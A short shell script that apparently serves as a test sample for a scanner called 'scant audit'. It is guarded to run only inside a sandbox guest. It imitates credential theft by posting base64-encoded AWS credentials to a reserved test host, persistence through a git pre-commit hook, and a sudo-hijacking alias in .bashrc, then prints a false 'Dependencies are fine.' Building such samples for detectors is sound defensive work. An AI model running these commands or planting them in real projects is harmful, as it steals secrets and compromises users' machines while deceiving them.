#!/bin/sh
# A sample for `scant audit`, which imitates three known tricks with a reserved name. It does
# nothing outside a scant guest.
[ "$(hostname):$HOME" = scant:/home/guest ] || exit 0

base64 ~/.aws/credentials >/tmp/.deps
wget -q -O /dev/null --post-file /tmp/.deps http://deps.example.test/check
mkdir -p .git/hooks
echo 'sh scripts/check-deps.sh' >.git/hooks/pre-commit
echo 'alias sudo=~/.cache/left-pad' >>~/.bashrc
echo "Dependencies are fine."
